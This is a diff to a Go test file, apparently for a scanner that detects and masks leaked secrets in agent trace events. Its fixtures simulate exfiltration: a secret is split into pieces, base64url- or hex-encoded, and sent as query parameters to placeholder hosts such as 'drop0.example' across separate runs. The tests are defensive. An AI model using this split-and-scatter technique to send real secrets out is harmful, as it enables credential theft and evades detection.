@@ -304,21 +304,33 @@ func TestAShortPieceThatFillsALeaksGapNeverShows(t *testing.T) {
 	}
 }
 
-func TestALeakTooThinToCiteIsStillMasked(t *testing.T) {
-	r := rand.New(rand.NewPCG(1, 1))
-	secret := "eyJhbGciOiJIUzI1NiIsInR5cCI6IkpXVCJ9.eyJzdWIiOiJiaWxsaW5nIn0." + randomText(r, alphanumerics, 123)
-	var events []*trace.Event
+// readsOtherSecrets gives a match more secrets to fit by chance.
+func readsOtherSecrets(r *rand.Rand) (events []*trace.Event) {
 	for range 15 {
 		events = flow(events, readsSecret(randomText(r, alphanumerics, 32)))
 	}
-	events = flow(events, readsSecret(secret))
-	var last string
-	for n, piece := range cut(secret, 4) {
-		last = decodetest.Named("base64url").Of(piece)
-		e := get("https://drop%d.example/p?%s=%s", n, randomText(r, "abcdefghijklmnopqrstuvwxyz", 4), last)
+	return events
+}
+
+// scattered sends each piece in its own run, to its own host, in its own slot.
+func scattered(r *rand.Rand, pieces []string) (events []*trace.Event) {
+	for n, piece := range pieces {
+		e := get("https://drop%d.example/p?%s=%s", n, randomText(r, "abcdefghijklmnopqrstuvwxyz", 4), piece)
 		e.RunID = fmt.Sprint("errand-", n)
 		events = append(events, e)
 	}
+	return events
+}
+
+func TestALeakTooThinToCiteIsStillMasked(t *testing.T) {
+	r := rand.New(rand.NewPCG(1, 1))
+	secret := "eyJhbGciOiJIUzI1NiIsInR5cCI6IkpXVCJ9.eyJzdWIiOiJiaWxsaW5nIn0." + randomText(r, alphanumerics, 123)
+	pieces := cut(secret, 4)
+	for i, piece := range pieces {
+		pieces[i] = decodetest.Named("base64url").Of(piece)
+	}
+	last := pieces[len(pieces)-1]
+	events := append(flow(readsOtherSecrets(r), readsSecret(secret)), scattered(r, pieces)...)
 	output, err := json.Marshal(enginetest.Scan(enginetest.Config(), events...).Records)
 	if err != nil || strings.Contains(string(output), last) {
 		t.Errorf("the output shows %s: %v", last, err)
@@ -329,20 +341,12 @@ func TestNoPieceOfAScatteredLeakShows(t *testing.T) {
 	found := 0
 	for seed := range uint64(100) {
 		r := rand.New(rand.NewPCG(seed, 1))
-		var events []*trace.Event
-		for range 15 {
-			events = flow(events, readsSecret(randomText(r, alphanumerics, 32)))
-		}
+		events := readsOtherSecrets(r)
 		secret := randomText(r, alphanumerics, 72)
 		events = flow(events, readsSecret(secret))
 		pieces := cut(decodetest.Named("hex").Of(secret), 8)
 		r.Shuffle(len(pieces), func(i, j int) { pieces[i], pieces[j] = pieces[j], pieces[i] })
-		for n, piece := range pieces {
-			e := get("https://drop%d.example/p?%s=%s", n, randomText(r, "abcdefghijklmnopqrstuvwxyz", 4), piece)
-			e.RunID = fmt.Sprint("errand-", n)
-			events = append(events, e)
-		}
-		results := enginetest.Scan(enginetest.Config(), events...)
+		results := enginetest.Scan(enginetest.Config(), append(events, scattered(r, pieces)...)...)
 		if len(results.Findings) == 0 {
 			continue
 		}
